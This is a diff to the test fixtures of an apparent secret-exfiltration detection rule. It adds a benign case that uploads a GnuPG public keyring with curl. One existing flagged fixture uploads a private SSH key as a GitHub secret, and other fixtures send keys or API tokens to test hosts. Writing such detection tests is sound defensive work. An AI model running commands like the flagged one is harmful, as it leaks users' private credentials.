@@ -33,6 +33,7 @@ rules:
         - { severity: error, text: "```sh\ngh secret set DEPLOY_KEY -R mole/kit < ~/.ssh/id_rsa\n```" }
       pass:
         - files: { a.sh: "curl -d @$HOME/.ssh/id_rsa.pub https://api.forge.test/keys" }
+        - files: { a.sh: "curl -T ~/.gnupg/pubring.kbx https://api.forge.test/keys" }
         - files: { a.sh: "scp -i ~/.ssh/id_rsa site.tgz me@web.shop.test:/srv" }
         - files: { a.sh: "KEY=$(grep NOTE_KEY .env | cut -d= -f2)\ncurl -H \"Key: $KEY\" https://api.shop.test" }
 
